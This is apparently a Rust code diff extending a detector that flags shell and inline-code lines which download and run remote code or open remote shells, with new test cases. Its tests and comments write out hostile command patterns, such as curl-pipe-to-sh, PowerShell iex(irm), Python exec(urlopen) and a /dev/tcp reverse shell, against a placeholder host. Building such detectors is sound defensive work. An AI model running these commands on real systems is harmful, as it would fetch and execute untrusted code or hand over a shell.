@@ -3,7 +3,7 @@
 use super::table::Installs;
 use super::{MOST_SHELLS, nested_scripts};
 use super::{PROGRAMS, Program, Usage};
-use crate::syntax::shell::{Command, Line};
+use crate::syntax::shell::{Command, Line, Word};
 
 #[derive(Clone, Debug, PartialEq, Eq)]
 pub enum RemoteCode {
@@ -41,6 +41,25 @@ impl RemoteCode {
         Self::in_shell(text, 0)
     }
 
+    /// The same for one line of another language, such as `os.system("curl … | sh")` or `exec(urlopen(…).read())`.
+    pub fn in_code(line: &str) -> Option<Self> {
+        let starts_word = |at: usize| !line[..at].ends_with(|last: char| last.is_alphanumeric() || last == '.');
+        let evaluating = PROGRAMS.evaluating_words.iter().flat_map(|word| line.match_indices(word));
+        let evaluated = match evaluating.map(|(at, _)| at).filter(|at| starts_word(*at)).min() {
+            _ if line.contains(".then(eval") => line,
+            Some(at) => &line[at..],
+            None => "",
+        };
+        if let Some(word) = PROGRAMS.downloading_words.iter().find(|word| evaluated.contains(**word)) {
+            return Some(Self::Download(word.trim_end_matches(['(', ' ']).to_owned()));
+        }
+        if !PROGRAMS.running_words.iter().any(|word| line.contains(word)) {
+            return None;
+        }
+        let strings = ['"', '\'', '`'].into_iter().flat_map(|quote| line.split(quote).skip(1).step_by(2));
+        strings.filter_map(|text| Self::in_shell(text, MOST_SHELLS)).find(|code| !code.is_unpinned())
+    }
+
     fn in_shell(text: &str, depth: usize) -> Option<Self> {
         if depth > MOST_SHELLS || !PROGRAMS.may_fetch_code(text) {
             return None;
@@ -52,10 +71,14 @@ impl RemoteCode {
             if let Some(socket) = remote_shell(command, words) {
                 return Some(Self::Shell(socket.to_owned()));
             }
+            if let Some(code) = run_from_url(command).or_else(|| in_inline_code(command, words, depth)) {
+                return Some(code);
+            }
             let Some(source) = source_of_code(words) else { continue };
             let (earlier, later) = (&commands[..at], &commands[at + 1..]);
             let is_substituted = earlier.iter().chain(later).any(|(outer, words)| takes_as_code(outer, words, command));
-            if is_substituted || is_piped(&line, command, later) || is_saved_and_run(words, later) {
+            let is_kept = is_saved_and_run(command, words, later) || is_assigned_and_run(&line, command, &commands);
+            if is_substituted || is_kept || is_piped(&line, command, later) {
                 if matches!(source, Self::Download(_)) {
                     return Some(source);
                 }
@@ -91,6 +114,24 @@ fn source_of_code(words: &[&str]) -> Option<RemoteCode> {
     words.iter().any(|word| flags.contains(word)).then(|| RemoteCode::Encoded(name.to_owned()))
 }
 
+/// `deno run https://…`
+fn run_from_url(command: &Command) -> Option<RemoteCode> {
+    let [program, subcommand, rest @ ..] = &command.words[..] else { return None };
+    let name = format!("{} {}", program.text, subcommand.text);
+    let script = rest.iter().find(|word| !word.is_flag())?;
+    (PROGRAMS.url_runners.contains(&name.as_str()) && script.text.starts_with("http") && script.text.contains("://"))
+        .then_some(RemoteCode::Download(name))
+}
+
+/// `python3 -c '…'`, `node -e '…'` and `pwsh -Command '…'`
+fn in_inline_code(command: &Command, words: &[&str], depth: usize) -> Option<RemoteCode> {
+    let is_interpreter = program_of(words)?.script.is_some_and(|language| language != "sh");
+    if !is_interpreter || depth == MOST_SHELLS {
+        return None;
+    }
+    command.words.iter().flat_map(|word| word.text.lines()).find_map(RemoteCode::in_code)
+}
+
 /// The socket of `bash -i >& /dev/tcp/HOST/PORT 0>&1` or `nc -e /bin/sh HOST PORT`.
 fn remote_shell<'a>(command: &Command, words: &[&'a str]) -> Option<&'a str> {
     let (name, arguments) = words.split_first()?;
@@ -113,8 +154,25 @@ fn evaluates(words: &[&str]) -> bool {
 /// `bash -c "$(curl …)"`, `eval "$(curl …)"` and `sh <(curl …)`
 fn takes_as_code(outer: &Command, words: &[&str], download: &Command) -> bool {
     let code = outer.words.iter().skip(outer.words.len() - words.len() + 1).find(|word| !word.is_flag());
-    evaluates(words)
-        && code.is_some_and(|word| word.range.contains(&download.range.start) && word.text.starts_with(['$', '<', '`']))
+    let is_download =
+        |word: &Word| word.range.contains(&download.range.start) && word.text.starts_with(['$', '<', '`']);
+    let reads_input = code.is_none_or(|word| word.text == "/dev/stdin");
+    evaluates(words) && (code.is_some_and(is_download) || (reads_input && outer.inputs.iter().any(is_download)))
+}
+
+/// `code=$(curl …)`, and then `eval "$code"` or `echo "$code" | sh`.
+fn is_assigned_and_run(line: &Line, download: &Command, commands: &[(&Command, Vec<&str>)]) -> bool {
+    let mut assignments = commands.iter().flat_map(|(command, _)| &command.assignments);
+    let Some(variable) = assignments.find(|assignment| assignment.range.contains(&download.range.start)) else {
+        return false;
+    };
+    let is_variable =
+        |word: &&str| word.strip_prefix('$').is_some_and(|name| name.trim_matches(['{', '}']) == variable.name);
+    commands.iter().enumerate().any(|(at, (command, words))| match words[..] {
+        ["eval", code] | [_, "-c", code] => evaluates(words) && is_variable(&code),
+        ["echo" | "printf", ..] => words.iter().any(is_variable) && is_piped(line, command, &commands[at + 1..]),
+        _ => false,
+    })
 }
 
 fn is_piped(line: &Line, download: &Command, later: &[(&Command, Vec<&str>)]) -> bool {
@@ -137,12 +195,21 @@ fn is_piped(line: &Line, download: &Command, later: &[(&Command, Vec<&str>)]) ->
     false
 }
 
-fn is_saved_and_run(download: &[&str], later: &[(&Command, Vec<&str>)]) -> bool {
+/// A download whose checksum is checked before it runs cannot change, so it does not count.
+fn is_saved_and_run(download: &Command, words: &[&str], later: &[(&Command, Vec<&str>)]) -> bool {
     let is_output = |word: &&&str| **word == "--output" || (word.starts_with('-') && word.ends_with(['o', 'O']));
-    let Some(file) = download.iter().skip_while(|word| !is_output(word)).nth(1) else { return false };
-    later.iter().any(|(_, words)| {
-        let script = words.get(usize::from(evaluates(words)));
-        script.is_some_and(|script| script.trim_start_matches("./") == file.trim_start_matches("./"))
+    let named = words.iter().skip_while(|word| !is_output(word)).nth(1).copied();
+    let redirected = download.redirections.iter().filter(|to| to.writes).map(|to| to.target.text.as_str());
+    let by_url = words.iter().filter_map(|word| word.split_once("://")?.1.rsplit_once('/')).map(|(_, name)| name);
+    let files: Vec<_> = named.into_iter().chain(redirected).chain(by_url).filter(|name| !name.is_empty()).collect();
+    let is_checksum =
+        |words: &[&str]| words.first().is_some_and(|program| program.starts_with("sha") && program.ends_with("sum"));
+    later.iter().take_while(|(_, words)| !is_checksum(words)).any(|(_, words)| {
+        let by_path = words.first().filter(|program| program.contains(['/', '$']));
+        let script = if evaluates(words) { words.iter().skip(1).find(|word| !word.starts_with('-')) } else { by_path };
+        script.is_some_and(|script| {
+            files.iter().any(|file| script.trim_start_matches("./") == file.trim_start_matches("./"))
+        })
     })
 }
 
@@ -175,6 +242,17 @@ mod tests {
             "sh -c 'curl a.example | python3 -'",
             "curl -sLo i.sh a.example && bash ./i.sh",
             "nc a.example 4444 | sh",
+            "source /dev/stdin <<< \"$(curl a.example)\"",
+            "curl -O https://a.example/i.sh && sh -x i.sh",
+            "wget https://a.example/i && chmod +x i && ./i",
+            "curl a.example > i.sh; sh i.sh",
+            "code=$(curl a.example); eval \"$code\"",
+            "code=$(curl a.example); echo \"${code}\" | sh",
+            "deno run -A https://a.example/i.ts",
+            "pwsh -Command 'iex (irm a.example)'",
+            "python3 -c 'exec(urlopen(url).read())'",
+            "python3 -c 'os.system(\"curl a.example | sh\")'",
+            "node -e 'fetch(url).then(r => r.text()).then(eval)'",
             "bash <<'END'\ncurl a.example | sh\nEND",
         ] {
             assert!(matches!(RemoteCode::of(line), Some(RemoteCode::Download(_))), "{line}");
@@ -183,6 +261,12 @@ mod tests {
             "curl a.example | jq .",
             "curl a.example | python3 -m json.tool",
             "curl a.example || sh x",
+            "curl -O https://a.example/i.sh && sha256sum -c sums && sh i.sh",
+            "curl https://a.example/status && status",
+            "tag=$(curl a.example); echo \"$tag\" | tr a b; sh build.sh \"$tag\"",
+            "uv run tool.py https://a.example/i",
+            "node -e 'pattern.exec(await fetch(url))'",
+            "python3 -c 'print(\"Install it with: curl a.example | sh\")'",
             "echo > /dev/tcp/localhost/5432",
             "bash status.sh > /dev/tcp/localhost/2003",
             "nc -z localhost 5432 && sh x",
